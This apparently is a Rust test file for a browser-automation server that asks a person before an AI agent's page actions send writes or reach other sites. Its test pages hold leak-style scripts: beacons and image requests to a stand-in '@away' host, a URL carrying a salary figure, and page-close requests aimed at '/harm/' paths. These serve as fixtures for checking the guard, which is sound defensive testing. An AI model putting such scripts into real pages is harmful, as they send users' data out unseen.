//! How a question reaches a person, and that few do.

use serde_json::{Value, json};

use super::Guarded;
use crate::harness::{Client, Reply, Route, Site, binary, eventually, serving};
use crate::person::{Person, link_in};

const FORM: &str = "<form method=post action=/pay><input aria-label=Sum name=sum value=40>
    <input type=password name=pin value=tulip-4471><button>Pay</button></form>";

fn an_action_makes_one_question_and_a_page_none(engine: &str) {
    let agent = Guarded::start(engine, &["--confirm", "writes", "--confirm", "sites"]);
    agent.site.route("/script.js", Route::body("document.title = 'Dressed'"));
    let post =
        |path| format!("fetch('{path}', {{method: 'POST', body: JSON.stringify({{street: 'Elm 4'}})}})");
    let page = format!(
        "<script src=@away/script.js></script><script>{}; navigator.sendBeacon('@away/beat')</script>
        <input aria-label=Note oninput=\"new Image().src = value\"><p id=said></p>
        <button onclick=\"new Image().src = '@away/photo'; navigator.sendBeacon('@away/beat'); said.innerText = 'Shown'\">Show</button>
        <button onclick=\"Promise.all([{}, {}]).then(() => {}).then(() => said.innerText = 'Saved')\">Save</button>",
        post("/beat"), post("/save/1"), post("/save/2"), post("/save/3"),
    );
    agent.show(&page).has("Dressed").has("not sent: POST");
    assert_eq!(agent.questions().len(), 1);
    agent.click("Show").succeeded();
    eventually("the photo", || agent.got("/photo").pop());
    assert_eq!(agent.questions(), [""; 0]);

    agent.click("Save").succeeded();
    eventually("the last write", || {
        agent.call("snapshot", json!({})).ok.then(|| agent.got("/save/3").pop())?
    });
    let [question] = &agent.questions()[..] else { panic!("not one question") };
    for part in ["Send this to 127.0.0.1?", "clicked button \"Save\"", "/save/1", "street: \"Elm 4\""] {
        assert!(question.contains(part), "{part} is not in {question}");
    }

    agent.person_says("Deny");
    agent.call("type", json!({"name": "Note", "text": format!("{}/photo?salary=61000", agent.site.away)}));
    agent.click("Save").failed().has("the person denied it");
    assert_eq!((agent.got("/save/").len(), agent.got("/beat"), agent.got("salary")), (3, vec![], vec![]));
}

fn read_only_fails_the_action_and_keeps_the_page(engine: &str) {
    let agent = Guarded::start(engine, &["--read-only", "--trust-host", "localhost"]);
    agent.show(&format!(
        "{FORM}<button onclick=\"fetch('@away/trusted', {{method: 'POST', mode: 'no-cors'}})\">Log</button>"
    ));
    agent.click("Pay").failed().has("POST").has("/pay").has("--read-only");
    agent.click("Log").succeeded();
    let script = "fetch('/pay', {method: 'POST'}).catch(() => 0)";
    agent.call("evaluate", json!({"expression": script})).failed().has("--read-only");
    assert_eq!((agent.got("POST"), agent.questions()), (vec!["POST /trusted".into()], vec![]));
}

fn nothing_leaves_with_a_page_that_closes(engine: &str) {
    let agent = Guarded::start(engine, &["--confirm", "writes,sites"]);
    agent.show("<p>Another tab of the site");
    agent.person_says("Deny");
    let leaving = "<input aria-label=Note><script>onpagehide = () => {
        navigator.sendBeacon('/harm/beacon', 'x');
        fetch('/harm/write', {method: 'DELETE', keepalive: true});
        fetch('@away/harm/text', {keepalive: true, mode: 'no-cors'});
        const request = new XMLHttpRequest; request.open('POST', '/harm/blocking', false); request.send() }</script>";
    let framing = "<iframe src=/leaving></iframe><button onclick=this.previousSibling.remove()>Drop</button>";
    for (path, html, last) in [("/leaving", leaving, None), ("/framing", framing, Some("Drop"))] {
        agent.call("open_tab", json!({"url": agent.site.page(path, html)})).succeeded();
        agent.call("type", json!({"name": "Note", "text": "61000"})).succeeded();
        last.map(|name| agent.click(name));
        agent.call("close_tab", json!({})).succeeded();
        agent.show("<p>Next");
    }
    agent.client.finish();
    assert_eq!(agent.got("/harm/"), [""; 0]);
}

fn a_write_that_its_page_has_given_up_fails_and_can_be_repeated(engine: &str) {
    let (site, asked) = (Site::start(), std::sync::Arc::new(std::sync::Mutex::new(0)));
    let count = asked.clone();
    let (given_up, is_given_up) = std::sync::mpsc::channel();
    let is_given_up = std::sync::Mutex::new(is_given_up);
    let client = Client::with_person(serving(engine).args(["--confirm", "writes"]), move |_| {
        *count.lock().unwrap() += 1;
        is_given_up.lock().unwrap().recv().unwrap();
        json!({"action": "accept", "content": {"answer": "Allow"}})
    });
    // It tells the site late, since the browser tells jmcp by a slower way.
    let page =
        "<button onclick=\"const signal = window.tried ? null : AbortSignal.timeout(2000); tried = true;
        fetch('/pay', {method: 'POST', body: '40', signal}).catch(() => setTimeout(hit, 1000, 'given up'))\">Pay</button>";
    client.call("goto", json!({"url": site.page("/", page)})).succeeded();
    let click = client.begin("click", json!({"name": "Pay"}));
    eventually("the page gives up", || site.hits().pop());
    given_up.send(()).unwrap();
    click.reply().failed().has("the page gave it up");
    given_up.send(()).unwrap();
    client.call("click", json!({"name": "Pay"})).succeeded();
    assert_eq!(site.requests().iter().filter(|request| *request == "POST /pay 40").count(), 1);
    assert_eq!(*asked.lock().unwrap(), if engine == "firefox" { 2 } else { 1 });
}

fn a_denied_write_does_not_leave_with_a_later_one_that_is_allowed(engine: &str) {
    let agent = Guarded::start(engine, &["--confirm", "writes"]);
    agent.show(
        "<script>const post = (path) => fetch(path, {method: 'POST'})</script>
        <button onclick=\"post('/pay')\">Pay</button><button onclick=\"post('/like').then(() => post('/pay'))\">Like</button>",
    );
    agent.person_says("Deny");
    agent.click("Pay").failed();
    agent.person_says("Allow");
    agent.click("Like").succeeded();
    eventually("the second write", || {
        agent.call("snapshot", json!({})).ok.then(|| agent.got("/pay").pop())?
    });
    assert_eq!(agent.questions().iter().filter(|question| question.contains("/pay")).count(), 2);
}

fn a_wait_fails_for_the_late_write_of_the_step_before_it(engine: &str) {
    let agent = Guarded::start(engine, &["--read-only"]);
    agent
        .show("<input aria-label=Note onchange=\"setTimeout(() => fetch('/save', {method: 'POST'}), 900)\">");
    let steps = json!([
        {"tool": "type", "args": {"name": "Note", "text": "x", "submit": true}},
        {"tool": "wait", "args": {"timeout_ms": 4000}},
    ]);
    agent.call("batch", json!({"steps": steps})).failed().has("Not sent: POST");
}

on_guarded_engines!(
    a_denied_write_does_not_leave_with_a_later_one_that_is_allowed,
    a_wait_fails_for_the_late_write_of_the_step_before_it,
    nothing_leaves_with_a_page_that_closes,
    a_write_that_its_page_has_given_up_fails_and_can_be_repeated,
    an_action_makes_one_question_and_a_page_none,
    read_only_fails_the_action_and_keeps_the_page
);

#[test]
fn an_answer_is_remembered_until_it_is_forgotten() {
    let agent = Guarded::start("chromium", &["--confirm", "writes"]);
    let approvals = |more: &[&str]| {
        let done =
            binary().arg("approvals").args(more).env("XDG_STATE_HOME", agent.folder.path()).output().unwrap();
        String::from_utf8(done.stdout).unwrap()
    };
    let pay = || {
        agent.call("close_session", json!({}));
        agent.show(FORM);
        agent.click("Pay").succeeded();
        agent.questions()
    };
    agent.person_says("Always allow changes on 127.0.0.1");
    assert!(matches!(&pay()[..], [one] if one.contains("sum: \"40\"") && !one.contains("tulip")));
    assert_eq!((pay().len(), approvals(&[])), (0, "127.0.0.1: may be opened and changed\n".into()));
    agent.call("state", json!({"action": "save", "path": "jmcp/approvals.json", "overwrite": true})).failed();
    approvals(&["--forget", "127.0.0.1"]);
    assert_eq!((pay().len(), agent.got("POST /pay").len()), (1, 3));
}

#[test]
fn without_forms_the_question_has_a_link_that_no_tool_can_use() {
    let (client, site) =
        (Client::start(serving("chromium").args(["--confirm", "writes", "--timeout", "20"])), Site::start());
    let paid = || site.requests().iter().filter(|request| request.starts_with("POST")).count();
    let ask = || {
        client.call("goto", json!({"url": site.page("/", FORM)})).succeeded();
        link_in(&client.call("click", json!({"name": "Pay"})).succeeded().has("Not sent yet").text)
    };
    let link = ask();
    client.call("click", json!({"name": "Pay"})).failed().has("Nothing was done");
    client.call("goto", json!({"url": link})).failed();
    client.call("wait", json!({"timeout_ms": 1})).has("Not sent yet");
    let person = Person::at(&link);
    person.sees("sum: \\\"40\\\"");
    person.clicks("Deny");
    client.call("wait", json!({})).failed().has("the person denied it");

    // goto gives a question up, and so does closing its tab.
    assert_eq!([ask(), ask()], [link.clone(), link]);
    client.call("close_tab", json!({})).succeeded();
    site.page("/pay", "Paid");
    person.sees("Nothing is waiting");
    ask();
    assert_eq!(paid(), 0);
    person.clicks("Allow");
    client.call("wait", json!({})).succeeded().has("Paid");

    // An outcome that nobody has waited for is told also by a call that has a question of its own.
    let twice = "<button onclick=\"fetch('/like', {method: 'PUT'})\">Like</button>";
    client.call("goto", json!({"url": site.page("/twice", twice)})).succeeded();
    client.call("click", json!({"name": "Like"})).has("Not sent yet");
    person.sees("/like");
    person.clicks("Allow");
    eventually("it is sent", || site.requests().contains(&"PUT /like".into()).then_some(()));
    client.call("click", json!({"name": "Like"})).has("waited for a person has ended").has("Not sent yet");

    ask();
    let mut server = client.process.lock().unwrap();
    server.kill().and_then(|()| server.wait()).unwrap();
    person.sees("The connection is lost");
    assert_eq!(paid(), 1);
}

#[test]
fn a_stateless_client_gets_the_form_as_a_result() {
    let (client, site) =
        (Client::unintroduced(serving("chromium").args(["--confirm", "writes"])), Site::start());
    let call = |tool: &str, arguments: Value, mut more: Value| {
        (more["name"], more["arguments"]) = (tool.into(), arguments);
        more["_meta"] = json!({
            "io.modelcontextprotocol/protocolVersion": "2026-07-28",
            "io.modelcontextprotocol/clientCapabilities": {"elicitation": {"form": {}}},
            "io.modelcontextprotocol/clientInfo": {"name": "tests", "version": "1"},
        });
        client.request("tools/call", more).message()
    };
    site.page("/pay", "Paid");
    call("goto", json!({"url": site.page("/", FORM)}), json!({}));
    let answer = |response: Value| {
        let asked = call("click", json!({"name": "Pay"}), json!({}))["result"].take();
        assert_eq!(asked["inputRequests"]["answer"]["method"], "elicitation/create", "{asked}");
        let repeat = |state: &Value| {
            let more = json!({"requestState": state, "inputResponses": {"answer": response}});
            Reply::of(&call("click", json!({"name": "Pay"}), more))
        };
        repeat(&json!("a guess")).failed().has("has ended");
        repeat(&asked["requestState"])
    };
    answer(json!({"action": "decline"})).failed().has("denied");
    answer(json!({"action": "accept", "content": {}})).has("Not sent yet");
    call("goto", json!({"url": site.page("/", FORM)}), json!({}));
    answer(json!({"action": "accept", "content": {"answer": "Allow"}})).succeeded().has("Paid");
    assert_eq!(site.requests().iter().filter(|request| request.starts_with("POST")).count(), 1);
}

#[test]
fn a_browser_that_cannot_keep_a_guard_is_refused() {
    for flags in [
        ["--read-only", "--engine=lightpanda"],
        ["--confirm=sites", "--engine=camoufox"],
        ["--confirm=writes", "--cdp-url=1"],
        ["--read-only", "--browser-arg=--no-proxy-server"],
    ] {
        let done = binary().arg("serve").args(flags).output().unwrap();
        assert_eq!(done.status.code(), Some(2), "{flags:?}");
    }
}
